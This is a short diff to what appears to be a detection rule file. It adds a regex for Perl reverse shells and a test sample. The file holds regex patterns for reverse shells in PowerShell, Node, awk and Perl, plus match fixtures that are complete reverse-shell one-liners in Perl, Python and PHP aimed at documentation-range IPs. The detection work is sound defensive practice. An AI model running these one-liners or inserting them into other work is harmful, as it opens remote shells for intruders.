@@ -69,7 +69,10 @@
     sockets\.tcpclient\(.{0,400}\b(?:iex|invoke-expression)\b
     spawn\(["'](?:/bin/)?(?:ba)?sh["'].{0,200}\.connect\(.{0,160}\.pipe\(\w{1,12}\.stdin
     /inet/tcp/0/.{0,160}\|& ?getline
+    \bsockaddr_in\(.{0,200}\bexec ?\(? ?["'](?:/bin/)?(?:ba|z)?sh\b
   match:
+    - |-
+      perl -e 'connect(S,sockaddr_in(1,inet_aton("203.0.113.1")));exec("/bin/sh -i")'
     - 'python3 -c ''import socket,os,pty;s=socket.socket();s.connect(("203.0.113.7",1));os.dup2(s.fileno(),0);pty.spawn("sh")'''
     - 'php -r ''$s=fsockopen("203.0.113.7",80);exec("/bin/sh -i <&3 >&3");'''
   no_match:
